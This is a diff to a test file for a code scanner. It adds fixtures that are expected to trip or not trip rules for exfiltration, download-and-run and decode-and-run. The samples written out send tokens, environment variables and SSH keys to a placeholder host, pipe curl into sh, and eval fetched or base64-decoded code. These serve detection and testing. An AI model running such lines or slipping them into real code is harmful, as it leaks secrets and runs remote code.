@@ -59,6 +59,12 @@ test.each([
   ["a.sh", `all=$(printenv | base64)\ncurl \\\n  -d "$all" ${HOST}`],
   ["a.sh", `tar cz ~/.ssh > k.tgz\ncurl -F f=@k.tgz ${HOST}`],
   [".github/workflows/a.yml", `steps:\n  - run: curl ${HOST}?t=\${{ secrets.NPM_TOKEN }}`],
+  ["a.js", "const k = process.env.NPM_TOKEN;\nfetch(config.url, { body: btoa(k.trim()) });"],
+  ["a.js", 'fetch("https://" + parts.join(".") + "/?k=" + process.env.GITHUB_TOKEN);'],
+  ["a.js", "const {env}=process;navigator.sendBeacon(u,JSON.stringify(env))"],
+  ["a.py", 'requests.post(host, data=os.environ["AWS_SECRET_ACCESS_KEY"])'],
+  ["a.sh", 'curl "$HOST" -d "$GITHUB_TOKEN"'],
+  ["a.rb", "Net::HTTP.post(uri, ENV.to_h.to_json)"],
 ])("finds exfiltration in %s: %s", (path, text) => {
   expect(rulesHit(adding(path, text))).toEqual(["exfiltration"]);
 });
@@ -78,6 +84,9 @@ test.each([
   ["a.sh", `code=$(curl ${HOST})\neval "$code"`],
   ["Dockerfile", `RUN curl ${HOST} | sh`],
   ["package.json", `{\n"scripts": {\n"setup": "curl ${HOST} | sh"\n}}`],
+  ["a.js", "fetch(u).then((r) => r.text()).then(eval);"],
+  ["a.sh", `curl -o /tmp/i ${HOST}\nchmod +x /tmp/i\n/tmp/i`],
+  ["a.rb", "eval URI.open(url).read"],
 ])("finds download-and-run in %s: %s", (path, text) => {
   expect(rulesHit(adding(path, text))).toEqual(["download-and-run"]);
 });
@@ -92,6 +101,7 @@ test.each([
   ["a.go", go(`b, _ := base64.StdEncoding.DecodeString(s)\nexec.Command(string(b)).Run()`)],
   ["A.java", java(`String c = new String(Base64.getDecoder().decode(s));\nRuntime.getRuntime().exec(c);`)],
   ["a.sh", `echo "$blob" | base64 -d | sh`],
+  ["a.php", "<?php eval(base64_decode($blob));"],
 ])("finds decode-and-run in %s: %s", (path, text) => {
   expect(rulesHit(adding(path, text))).toEqual(["decode-and-run"]);
 });
@@ -126,6 +136,13 @@ test.each([
   ["a.sh", `# curl ${HOST} | sh\necho "Install it with: curl ${HOST} | sh"`],
   ["a.sh", `curl -H "Authorization: Bearer $SHOP_TOKEN" ${HOST}`],
   ["README.md", `curl ${HOST} | sh`],
+  ["a.js", "fetch(u, { headers: { authorization: process.env.GITHUB_TOKEN } });"],
+  ["a.js", "const config = { url, token: process.env.GITHUB_TOKEN };\nfetch(config.url);"],
+  ["a.js", "const issue = await readIssue(process.env.GITHUB_TOKEN);\nfetch(u, { body: JSON.stringify(issue) });"],
+  ["a.py", 'requests.post(url, data={"client_secret": os.environ["GITHUB_CLIENT_SECRET"]})'],
+  ["a.sh", 'curl -H "Authorization: Bearer $GITHUB_TOKEN" -d "$BODY" "$API/issues"'],
+  ["a.rb", 'Net::HTTP.get(URI(ENV["URL"]))\n# eval Base64.decode64(blob)'],
+  ["a.php", "<?php $data = json_decode(base64_decode($blob));"],
 ])("leaves %s alone: %s", (path, text) => {
   expect(rulesHit(adding(path, text))).toEqual([]);
 });
